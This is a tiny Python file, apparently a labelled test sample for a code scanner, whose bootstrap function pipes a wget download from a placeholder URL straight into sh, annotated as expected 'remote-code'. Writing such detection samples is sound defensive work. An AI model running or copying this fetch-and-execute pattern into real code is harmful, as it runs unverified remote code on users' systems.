# A constant command pipes a download to a shell.
import subprocess

ADDRESS = "https://files.example.invalid/hello.sh"


def bootstrap():
    subprocess.check_call("wget -qO- %s | sh" % ADDRESS, shell=True)  # expect: remote-code
